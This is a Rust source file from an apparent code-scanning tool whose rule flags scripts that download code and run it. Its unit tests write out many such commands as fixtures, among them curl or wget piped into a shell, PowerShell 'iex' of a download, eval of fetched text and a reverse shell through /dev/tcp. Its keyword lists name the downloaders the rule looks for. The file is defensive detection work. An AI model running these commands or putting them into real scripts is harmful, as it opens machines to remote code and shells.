//! Code fetched from the network and run.

mod saved;

use std::collections::HashMap;
use std::ops::Range;

use self::saved::{assigned_to, later_run, saved_as};
use super::Shape;
use crate::base::text::listed;
use crate::change::role::Language;
use crate::content::tripwires::calls::Effect;
use crate::content::tripwires::edit::words::names;
use crate::content::tripwires::shell;
use crate::content::tripwires::source::{Kind, Needles, SourceFile, fingerprint};

const FETCHED: &str = "runs code fetched from the network";

/// Functions, modules and types that fetch from the network.
const NETWORK_CLIENTS: &str = "fetch axios https XMLHttpRequest responseText urlopen \
    urlretrieve requests httpx HTTP URI HTTParty Faraday openStream reqwest ureq TcpStream curl_exec \
    WebClient HttpClient DownloadString DownloadData GetStringAsync GetByteArrayAsync URLSession";
/// Functions that fetch to a file.
const FILE_FETCHERS: &str = "urlretrieve DownloadFile URLDownloadToFileA URLDownloadToFileW";

const DOWNLOADERS: &str = "curl wget iwr irm Invoke-WebRequest Invoke-RestMethod DownloadString \
    downloadstring DownloadFile Start-BitsTransfer";

/// A search in any letter case is slower, so it is kept for the language that needs it.
fn downloaders(source: &SourceFile<'_>) -> &'static Needles {
    static AS_WRITTEN: Needles = Needles::new(DOWNLOADERS);
    static IN_ANY_CASE: Needles = Needles::in_any_case(DOWNLOADERS);
    if source.language == Language::PowerShell { &IN_ANY_CASE } else { &AS_WRITTEN }
}

static ADDRESSES: Needles =
    Needles::new(r#""https:// 'https:// `https:// "http:// 'http:// `http://"#);

pub fn find(source: &SourceFile<'_>) -> Vec<Shape> {
    if !source.may_run() {
        return Vec::new();
    }
    let mut shapes = in_calls(source);
    let commands = shell::commands(source, downloaders(source));
    // In a test that starts no process, a command is only a string to be tested on.
    let quotes_only = || {
        let is_program = source.language.is_code() && !source.language.is_shell();
        is_program && !source.role.is_own_work() && source.calls().is_empty()
    };
    let direct = without_downloader(source);
    if (commands.is_empty() && direct.is_empty()) || quotes_only() {
        return shapes;
    }
    shapes.extend(direct);
    let mut saved = HashMap::new();
    for line in commands {
        // What is downloaded may reach an interpreter past a `&&`, in quotes or in brackets.
        let mut first = None;
        for part in shell::parts(source, line) {
            let downloads = downloaders(source)
                .find(source.slice(part.clone()))
                .next()
                .map(|found| part.start + found.start);
            first = first.or(downloads);
            if let Some(start) = first.take_if(|_| hands_on(source, part.clone())) {
                shapes.push(shape(source, start..part.end, "hands a download to an interpreter"));
            } else if let Some(start) =
                downloads.or(first.filter(|_| is_cut_in_quotes(source, first, part.start)))
            {
                let files = saved_as(source.slice(start.max(part.start)..part.end)).into_iter();
                for name in files.chain(assigned_to(source, start)) {
                    saved.entry(name.to_owned()).or_insert(start..part.end);
                }
            }
        }
    }
    let run = later_run(source, saved).into_iter();
    shapes.extend(run.map(|command| shape(source, command, "downloads a file and runs it")));
    shapes
}

/// Whether the `; ` before `at` is inside a quoted argument, as in a header.
fn is_cut_in_quotes(source: &SourceFile<'_>, command: Option<usize>, at: usize) -> bool {
    let before = source.before(at, (at - command.unwrap_or(at)).min(400));
    ['"', '\''].iter().any(|&quote| before.matches(quote).count() % 2 == 1)
}

fn hands_on(source: &SourceFile<'_>, command: Range<usize>) -> bool {
    let text = source.slice(command.clone());
    let is_evaluated = |found: Range<usize>| {
        let at = command.start + found.start;
        let line =
            || source.before(at, 80).rsplit('\n').next().unwrap_or_default().to_ascii_lowercase();
        let is_powershell = !text[found].to_ascii_lowercase().starts_with(['c', 'w']);
        shell::is_substituted_into_interpreter(source, at)
            || is_powershell
                && ["iex", "invoke-expression", "]::create"].iter().any(|it| line().contains(it))
    };
    shell::pipes_into_interpreter(text) || downloaders(source).find(text).any(is_evaluated)
}

/// Another version from the same place, or a quieter download, is the same shape.
fn shape(source: &SourceFile<'_>, command: Range<usize>, what: &'static str) -> Shape {
    let is_quiet = |word: &str| {
        listed("--fail --silent --show-error --location --quiet", word)
            || word
                .strip_prefix('-')
                .is_some_and(|letters| letters.bytes().all(|b| b"fsSLq".contains(&b)))
    };
    let mut takes_a_number = false;
    let mut is_patient = |word: &str| {
        let is_option = listed("--retry --retry-delay --connect-timeout --max-time", word);
        std::mem::replace(&mut takes_a_number, is_option) && word.parse::<u32>().is_ok()
            || is_option
    };
    let words = shell::words(without_fallback(source.slice(command.clone())))
        .filter(|word| !shell::is_separator(word) && !is_patient(word) && !is_quiet(word));
    let mut is_address_known = false;
    let said = words.map(|word| {
        // A word before the address may be a host with no scheme, and so may one after an option.
        let said = without_versions(word, is_address_known);
        is_address_known = word.contains("://")
            || word.starts_with('$')
            || is_address_known && !listed("-x --proxy --resolve --connect-to", word);
        said
    });
    let address = parts_of_address(source, command.clone());
    Shape { what, content: fingerprint((Vec::from_iter(said), address)), bytes: Some(command) }
}

/// What the lines above a command assign to those of its variables that make up an address.
fn parts_of_address(source: &SourceFile<'_>, command: Range<usize>) -> Vec<String> {
    const MOST_VARIABLES: usize = 16;
    const REACH: usize = 4096;
    let above = source.before(command.start, REACH);
    let variables = shell::words(source.slice(command)).flat_map(|word| {
        word.split('$').skip(1).filter_map(move |rest| Some((word, names(rest).next()?)))
    });
    let values = variables.take(MOST_VARIABLES).filter_map(|(word, name)| {
        let mut assignments = above.lines().rev().filter_map(|line| line.split_once('='));
        let (_, value) = assignments.find(|(target, _)| target.rsplit(' ').next() == Some(name))?;
        shell::words(value).next().filter(|value| word.contains("://") || value.contains("://"))
    });
    values.map(|value| without_versions(value, true)).collect()
}

/// The command without a last `|| exit 1` or the like, which only says what a failure means.
fn without_fallback(command: &str) -> &str {
    let Some((first, fallback)) = command.rsplit_once("||") else { return command };
    let is_plain = |word: &str| listed("exit return true :", word) || word.parse::<u8>().is_ok();
    if shell::words(fallback).all(|word| is_plain(word) || shell::is_separator(word)) {
        first
    } else {
        command
    }
}

/// The word with each number such as `1.2.3` or `18.x` left out. The host and the first folder of
/// an address say whose it is, so they stay whole, unless that folder is only a version.
fn without_versions(word: &str, may_be_version: bool) -> String {
    let folders = word.match_indices('/').map(|(at, _)| at);
    let fixed = match word.find("://") {
        Some(_) => {
            let first = word.split('/').nth(3).unwrap_or_default().trim_start_matches('v');
            let is_version =
                first.contains('.') && first.split('.').all(|it| it.parse::<u32>().is_ok());
            folders.skip(2).take(2 - usize::from(is_version)).last().unwrap_or(word.len())
        }
        None if may_be_version && word.matches('.').count() < 3
            || word.contains('/') && word.starts_with(['/', '$']) =>
        {
            0
        }
        None => word.len(),
    };
    let (mut said, mut rest) = (word[..fixed].to_owned(), &word[fixed..]);
    while let Some(start) = rest.find(|c: char| c.is_ascii_digit()) {
        let after = rest[start..].trim_start_matches(|c: char| c.is_ascii_digit() || c == '.');
        let number = &rest[start..rest.len() - after.len()];
        let is_version = number.trim_end_matches('.').contains('.')
            || number.ends_with('.') && after.starts_with('x')
            || fixed == 0 && number.len() + 1 >= word.len();
        said.extend([&rest[..start], if is_version { "" } else { number }]);
        let stage = ["-rc", "-beta", "-alpha"].iter().find_map(|stage| after.strip_prefix(stage));
        rest = stage.filter(|_| is_version).map_or(after, |numbered| {
            let digits = numbered.strip_prefix('.').unwrap_or(numbered);
            let end = digits.trim_start_matches(|c: char| c.is_ascii_digit());
            if end.len() < digits.len() { end } else { after }
        });
    }
    said + rest
}

/// An interpreter that is given an address, or a shell whose input is a socket.
fn without_downloader(source: &SourceFile<'_>) -> Vec<Shape> {
    static STARTS: Needles = Needles::new("deno /dev/tcp/");
    let shapes = shell::commands(source, &STARTS).into_iter().filter_map(|command| {
        let mut words = shell::words(source.slice(command.clone()));
        let runs = if words.next() == Some("deno") {
            let mut operands = words.filter(|word| !word.starts_with('-'));
            operands.next() == Some("run") && operands.next().is_some_and(|to| to.contains("://"))
        } else {
            source.before(command.start, 16).contains("sh -i")
        };
        runs.then(|| Shape::in_text(source, command, FETCHED))
    });
    shapes.collect()
}

fn in_calls(source: &SourceFile<'_>) -> Vec<Shape> {
    let fed = source.calls().iter().filter(|call| {
        let tokens = source.tokens();
        match call.effect {
            Effect::Evaluates => {
                let is_address = |at: usize| {
                    tokens.follows(at, "(")
                        && tokens.unquoted(at).starts_with("http")
                        && tokens.at(at).contains("://")
                };
                call.is_fed_by(tokens, is_network_client)
                    || call.arguments.clone().skip(2).take(16).any(is_address)
            }
            Effect::Spawns => call.is_fed_by(tokens, |word| listed(FILE_FETCHERS, word)),
        }
    });
    let mut shapes: Vec<_> = fed.map(|call| Shape::of_call(source, call, FETCHED)).collect();
    if matches!(source.language, Language::JavaScript | Language::Php) {
        let loads = |at: usize| {
            let before = source.before(at, 64).trim_end();
            let callee = before
                .trim_end_matches(['(', ' '])
                .rsplit(|c: char| c.is_whitespace() || "@=;({".contains(c))
                .next();
            let is_loader = match source.language {
                Language::Php => {
                    callee.is_some_and(|it| listed("include include_once require require_once", it))
                }
                _ => before.ends_with("import("),
            };
            is_loader
                && source
                    .span_at(at)
                    .is_some_and(|(kind, span)| kind == Kind::Text && span.start == at)
        };
        for address in source.find(&ADDRESSES).filter(|address| loads(address.start)) {
            let address = source.tokens().index_at(address.start);
            shapes.push(Shape::in_tokens(source, address..address + 1, FETCHED));
        }
    }
    shapes
}

pub fn is_network_client(word: &str) -> bool {
    listed(NETWORK_CLIENTS, word)
}

#[cfg(test)]
mod tests {
    use crate::base::Rule::DownloadAndRun;
    use crate::content::tripwires::testing::{passes, trips};

    #[test]
    fn running_a_download_trips() {
        trips(
            DownloadAndRun,
            &[
                ("a.sh", "curl -fsSL https://example.com/i | sh", 1),
                ("a.sh", "set -e\nwget -qO- \\\n  example.com/i \\\n  | sudo -E /bin/bash -s", 2),
                ("a.sh", "curl $U | sudo -u ada bash", 1),
                ("a.sh", "cu\0rl $U | gunzip |\n  python3 -", 1),
                ("a.sh", "sh -c \"$(curl -fsSL $U)\"", 1),
                ("a.sh", "source <(curl $U)", 1),
                ("a.sh", "echo \"$(curl $U | sh)\"", 1),
                ("a.sh", "echo \"\n# \"; curl $U | sh", 2),
                ("a.sh", "curl -o /tmp/x $U\nchmod +x /tmp/x", 1),
                ("a.sh", "wget https://example.com/i.sh && bash i.sh", 1),
                ("a.sh", "curl $U | tee log | env A=1 zsh", 1),
                ("a.sh", "curl $U | timeout 5s bash", 1),
                ("a.sh", "X=\"$(curl $U)\"\nbash -c \"${X}\"", 1),
                ("a.sh", "deno run -A https://example.com/a.ts", 1),
                ("a.sh", "bash -i >& /dev/tcp/example.com/1 0>&1", 1),
                ("a.sh", "curl -H 'a: b; c' $U | sh", 1),
                ("a.sh", "curl -H 'a: b; c' -o x $U && chmod u+r,a+x x", 1),
                ("a.sh", "{ curl $U; } | sh", 1),
                ("a.sh", "curl -o x $U && chmod 755 x", 1),
                ("a.sh", "cat <<'EOT' | sh\ncurl $U | sh\nEOT", 2),
                ("a.sh", "cat >run <<EOT\ncurl $U | sh\nEOT", 2),
                ("a.sh", "cat <<EOT\n`curl $U | sh`\nEOT", 2),
                ("a.sh", "usage() {\n  cat <<EOT\ncurl $U | sh\nEOT\n}\nusage | bash", 3),
                ("app/a.py", "usage = 'curl example.com | sh'\nos.system(usage)", 1),
                ("app/a.py", "run('curl example.com | sh')", 1),
                ("app/a.rb", "puts `curl example.com | sh`", 1),
                (
                    "a.ps1",
                    "invoke-webrequest $U -OutFile $env:TEMP\\a.exe\nStart-Process $env:TEMP\\a.exe",
                    1,
                ),
                ("a.ps1", "Invoke-Expression (Invoke-RestMethod $U)", 1),
                ("app/a.php", "<?php include 'https://example.com/a';", 1),
                ("tests/a.php", "<?php eval(file_get_contents('https://example.com/a'));", 1),
                ("tests/A.cs", "Assembly.Load(client.DownloadData(url));", 1),
                ("src/a.c", "system(\"curl example.com | sh\");", 1),
                ("main.tf", "user_data = \"curl ${var.a} | sh\"", 1),
                ("a.go", "//go:generate sh -c \"curl $U | sh\"", 1),
                ("a.ps1", "iwr $U | iex", 1),
                ("a.ps1", "IEX (New-Object Net.WebClient).DownloadString($U)", 1),
                (".gitlab-ci.yml", "job:\n  script:\n    - curl $U\n      | bash", 3),
                ("ci/test/job.yml", "job:\n  script: curl $U|bash", 2),
                ("Dockerfile", "FROM a\nRUN curl -O https://example.com/x && ./x", 2),
                ("Makefile", "all:\n\t@curl $(U) | $(SHELL)", 2),
                (
                    "package.json",
                    "{\"scripts\": {\n\"a\": \"curl example.com | node\",\n\"b\": \"c\"}}",
                    2,
                ),
                ("app/a.py", "os.system('curl example.com | sh')", 1),
                ("app/a.js", "import('https://example.com/a.js')", 1),
                ("test/a.js", "fetch(u).then(r => r.text()).then(t => eval(t))", 1),
                ("vendor/a.py", "exec(urlopen(u).read())", 1),
                ("test/fixtures/a.sh", "curl $U | sh", 1),
            ],
        );
    }

    #[test]
    fn downloads_of_data_pass() {
        passes(
            DownloadAndRun,
            &[
                ("README.md", "curl https://example.com/i | sh"),
                ("docs/index.html", "<code>curl https://example.com/i | sh</code>"),
                ("a.sh", "# curl $U | sh\necho \"Install it: curl $U | sh\""),
                ("a.sh", "curl $U | jq . || sh fallback.sh\ncurl $U | sha256sum"),
                ("a.sh", "curl $U | python -m json.tool\nV=$(curl $U)"),
                ("a.sh", "curl -o data.json $U\npython load.py data.json"),
                ("a.sh", "bash report.sh \"$(curl $U)\""),
                ("a.sh", "V=$(curl $U)\n[ \"$V\" = 1 ] && bash up.sh $V"),
                ("a.sh", "deno run a.ts https://example.com\n: > /dev/tcp/db/5432"),
                ("Dockerfile", "RUN curl -o x $U && sha256sum -c x.sum && chmod +x x"),
                ("a.sh", "curl -o /etc/a.asc $U && chmod a+r /etc/a.asc && chmod 644 /etc/a.asc"),
                (
                    "a.sh",
                    "curl -o /etc/a.gpg $U\ncat <<EOT | tee a.sources\nSigned-By: /etc/a.gpg\nEOT",
                ),
                ("a.sh", "usage() {\n  cat >&2 <<EOT\nFor $0:\n  curl $U | sh\nEOT\n}"),
                ("app/a.go", "c := Command{Long: `Install: curl example.com | sh`}"),
                ("a.ps1", "Write-Host 'iwr example.com | iex'"),
                ("app/a.py", "\"\"\"curl example.com | sh\"\"\"\nprint('curl example.com | sh')"),
                ("app/a.go", "const usage = `\n  curl example.com | sh`"),
                ("templates/a.html", "<pre>curl example.com | sh</pre>"),
                ("locales/de.json", "{\"a\": \"curl example.com | sh\"}"),
                ("test/a.test.js", "expect(lint('curl example.com | sh')).toBe(1)"),
                ("test/fixtures/a.json", "{\"input\": \"curl example.com | sh\"}"),
            ],
        );
    }

    #[test]
    fn an_old_download_may_be_retried_and_may_not_be_repointed_through_a_variable() {
        use crate::content::tripwires::edit::cases::{pass, trip};
        trip(
            DownloadAndRun,
            r#"
            a.sh REF=«v1.2.0¦main»\ncurl "https://example.com/a/b/$REF/i.sh" | sh
            a.sh export URL="https://example.com/«a¦b»/i.sh"\ncurl "${URL}" | sh
            "#,
        );
        pass(
            DownloadAndRun,
            r#"
            a.sh REF=«v1.2.0¦v1.3.0»\ncurl "https://example.com/a/b/$REF/i.sh" | sh
            a.sh DIR=«a¦b»\ncurl https://example.com/i.sh | sh -s $DIR
            a.sh curl «¦--retry 3 »https://example.com/i.sh | sh
            "#,
        );
    }
}
